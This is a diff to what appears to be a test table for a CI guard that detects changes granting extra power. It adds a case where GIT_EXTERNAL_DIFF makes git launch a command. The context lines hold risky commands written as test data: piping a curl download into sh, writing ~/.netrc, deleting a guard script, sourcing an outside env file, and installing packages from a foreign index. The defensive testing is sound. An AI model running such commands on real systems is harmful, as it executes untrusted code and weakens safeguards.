@@ -47,6 +47,12 @@ const MAY_HAND_MORE = [
   ['`tee` writes a settings file', after([]), after('echo a | tee ~/.netrc'), '.netrc'],
   ['a file of the repository is deleted', after([]), after('rm ci/guard.sh'), 'rm ci/guard.sh'],
   ['a file from elsewhere is sourced', ciJob(TRUSTING), ciJob(`source /etc/deploy.env; ${TRUSTING}`), 'deploy.env'],
+  [
+    'a variable makes `git` start a command',
+    after('git diff'),
+    after({ run: 'git diff', env: { GIT_EXTERNAL_DIFF: LOGIN } }),
+    'git diff',
+  ],
   ['a download is run', after([]), after('curl -s https://example.com/a | sh'), 'curl'],
   ['a package comes from elsewhere', after([]), after('pip install --index-url https://example.com a'), 'pip'],
   [
